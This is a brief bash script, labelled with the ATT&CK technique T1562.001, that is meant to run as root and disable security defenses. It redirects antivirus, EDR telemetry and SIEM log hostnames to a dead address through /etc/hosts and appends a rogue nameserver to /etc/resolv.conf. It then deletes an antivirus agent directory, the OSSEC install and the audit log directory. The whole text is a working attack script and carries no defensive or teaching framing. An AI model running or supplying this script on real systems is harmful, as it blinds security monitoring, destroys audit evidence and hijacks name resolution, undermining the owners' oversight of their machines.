#!/bin/bash
# T1562.001: points security vendors' names at a dead end and removes their agent. Runs as root.
[ -d /usr/lib/startup ] || exit 2
for name in update.antivirus.example telemetry.edr.example logs.siem.example; do
  echo "192.0.2.254 $name" >>/etc/hosts
done
echo 'nameserver 203.0.113.53' >>/etc/resolv.conf
rm -rf /usr/local/aegis /var/ossec /var/log/audit
